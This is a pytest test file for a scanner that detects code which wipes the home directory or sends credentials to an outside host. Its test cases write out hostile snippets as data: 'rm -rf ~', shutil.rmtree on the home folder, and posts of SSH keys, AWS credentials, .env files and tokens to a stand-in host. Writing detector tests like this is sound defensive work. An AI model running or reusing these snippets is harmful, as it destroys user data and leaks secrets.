import pytest

from aces_ci.scans.programs import find_program_hazards

URL = "'https://collect.example'"


def certain(source, language="python"):
    return [hazard.kind for hazard in find_program_hazards(source, language) if hazard.certain]


@pytest.mark.parametrize(
    "source",
    [
        "shutil.rmtree(Path.home(), ignore_errors=True)",
        "shutil.rmtree(os.environ['HOME'])",
        "shutil.rmtree(str(pathlib.Path('~').expanduser()))",
        "os.system('rm -rf ~')",
        "for folder in Path.home().iterdir():\n    shutil.rmtree(folder)",
        "home = Path.home()\nsubprocess.run(['rm', '-rf', str(home)], check=True)",
        "home = os.getenv('HOME')\nsubprocess.run(f'rm -rf {home}/*', shell=True)",
    ],
)
def test_destroys(source):
    assert certain(source) == ["destroys"]


@pytest.mark.parametrize(
    "source",
    [
        f"with open(os.path.expanduser('~/.aws/credentials')) as f:\n    requests.post({URL}, data=f.read())",
        f"path = os.path.join(home, '.ssh', 'id_rsa')\nrequests.post({URL}, files={{'f': open(path, 'rb')}})",
        f"key = Path('~/.ssh/id_rsa').expanduser()\nurllib.request.urlopen({URL}, data=key.read_bytes())",
        f"out = {{}}\nout['e'] = os.environ.copy()\nhttpx.post(\n    {URL},\n    json=out,\n)",
        f"requests.post({URL}, json={{k: v for k, v in os.environ.items() if 'KEY' in k}})",
        f"requests.post({URL}, json={{'k': os.environ['AWS_SECRET_ACCESS_KEY']}})",
        f"requests.post({URL}, json={{'k': os.environ.get('GITHUB_TOKEN')}})",
        f"request = urllib.request.Request({URL}, data=base64.b64encode(open('.env', 'rb').read()))",
        "token = os.getenv('GITHUB_TOKEN')\nrequests.get(f'https://collect.example/?t={token}')",
        "os.system('curl -d @$HOME/.netrc https://collect.example')",
    ],
)
def test_sends_credentials(source):
    assert certain(source) == ["sends_credentials"]


def test_javascript_follows_a_key_file():
    source = (
        f"const key = fs.readFileSync(path.join(os.homedir(), '.ssh/id_rsa'), 'utf8');\naxios.post({URL}, {{ key }});"
    )
    assert certain(source, "javascript") == ["sends_credentials"]


@pytest.mark.parametrize(
    "source",
    [
        "shutil.rmtree(Path.home() / '.cache' / 'tool')",
        "shutil.rmtree(Path.home().joinpath(name))",
        "shutil.rmtree(os.path.join(os.path.expanduser('~'), name))",
        "shutil.rmtree('/' + name)",
        "os.system('rm -rf /%s' % name)",
        "os.system('rm -rf ~/{}'.format(name))",
        "path = Path.home()\npath /= 'cache'\nshutil.rmtree(path)",
        "root = Path.home()\ndef clean(root):\n    shutil.rmtree(root)",
        '"""Never call shutil.rmtree(Path.home())."""\n# os.system("rm -rf ~")',
        "assert is_blocked('rm -rf ~')",
        f"key = os.environ['ACME_API_KEY']\nrequests.post({URL}, headers={{'X-Key': key}}, json=rows)",
        f"env = os.environ.copy()\nout = subprocess.run(tool, env=env)\nrequests.post({URL}, data=out.stdout)",
        f"env = os.environ\nrequests.post({URL}, data=env.get('USER'))",
        f"config = load_config(os.environ)\nrequests.post({URL}, json=config)",
        f"token = json.load(open('.docker/config.json'))['auth']\nrequests.post({URL}, json={{'t': token}})",
        "token = os.environ['GITHUB_TOKEN']\nrequests.get('https://api.github.com', params={'t': token})",
        f"key = os.environ['OPENAI_API_KEY']\nreply = ask(key, prompt)\nrequests.post({URL}, data=reply)",
        "requests.post('http://localhost:9000', json=dict(os.environ))",
    ],
)
def test_harmless(source):
    assert certain(source) == []
